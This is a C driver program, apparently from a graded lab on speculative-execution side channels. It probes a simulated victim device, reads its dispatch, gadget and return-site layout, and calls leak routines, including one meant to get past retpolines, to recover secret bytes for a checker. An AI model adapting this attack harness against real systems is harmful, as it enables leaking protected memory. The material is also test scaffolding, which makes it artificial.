/* The checker reads what this prints, and asks the simulator what the predictors did. */
#include <err.h>
#include <stdio.h>
#include <sys/ioctl.h>
#include <sys/mman.h>

#include "device.h"
#include "lab.h"
#include "steer.h"

static long served;

static void serve(unsigned index) { served = ioctl(VICTIM_FD, VICTIM_SERVE, index); }

static void serve_by_return(unsigned index) {
    served = ioctl(VICTIM_FD, VICTIM_SERVE_BY_RETURN, index);
}

/* With an argument, it runs the harder part instead. */
int main(int argc, char** argv) {
    const bool harder = argc > 1 && argv[1];
    setvbuf(stdout, NULL, _IOLBF, 0);
    struct victim_layout layout = {0};
    struct victim_more_layout more = {0};
    const struct victim_pages* shared =
        mmap(NULL, sizeof *shared, PROT_READ, MAP_SHARED, VICTIM_FD, 0);
    if (shared == MAP_FAILED || ioctl(VICTIM_FD, VICTIM_LAYOUT, &layout) != 0 ||
        ioctl(VICTIM_FD, VICTIM_MORE_LAYOUT, &more) != 0)
        err(1, "the victim");
    channel_self_test(shared->probe);

    const struct victim victim = {layout.dispatch, layout.gadget,    &shared->slot,  shared->probe,
                                  serve,           more.return_site, serve_by_return};
    prepare(&victim);
    int values[SECRET_BYTES];
    for (unsigned index = 0; index < SECRET_BYTES; ++index)
        values[index] = (harder ? leak_past_retpolines : leak_byte)(&victim, index);
    printf("victim runs: %ld\nrecovered:", served);
    for (int n = 0; n < SECRET_BYTES; ++n) printf(values[n] < 0 ? " --" : " %02x", values[n]);
    printf("\n");
}
